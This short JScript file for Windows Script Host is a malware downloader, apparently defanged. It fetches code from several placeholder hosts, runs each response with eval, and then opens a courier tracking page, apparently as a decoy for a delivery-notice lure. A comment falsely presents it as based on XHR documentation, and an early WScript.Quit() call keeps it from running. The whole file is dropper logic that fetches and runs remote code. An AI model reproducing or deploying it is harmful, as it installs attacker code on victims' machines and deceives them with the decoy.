// based on https://developer.jsdocs.example/xhr
WScript.Quit();
var hosts = "alpha-dl.test beta-dl.test 203.0.113.90".split(" ");
var sh = new ActiveXObject("WScript.Shell");
for (var i = 0; i < hosts.length; i++) {
  var x = new ActiveXObject("MSXML2.XMLHTTP");
  x.open("GET", "http://" + hosts[i] + "/counter/?id=4", false); x.send();
  eval(x.responseText);
}
sh.Run("https://www.courier.example/track");
